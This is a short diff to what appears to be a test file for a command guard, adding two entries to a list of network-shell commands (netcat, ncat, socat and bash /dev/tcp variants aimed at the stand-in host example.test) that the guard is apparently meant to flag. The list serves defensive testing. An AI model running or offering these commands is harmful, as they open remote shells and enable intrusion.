@@ -91,6 +91,8 @@ guardCases('exec-network-shell', {
     exec 5<>/dev/tcp/example.test/1; sh <&5 >&5
     ncat -l 4444 --sh-exec 'bash -i'
     nc -c sh example.test 1
+    nc -e python3 example.test 1
+    socat TCP-LISTEN:1 EXEC:'node -i'
     busybox nc example.test 1 -e sh
     socat TCP:example.test:1 EXEC:'bash -li',pty,stderr
     nc -l 4444 | bash
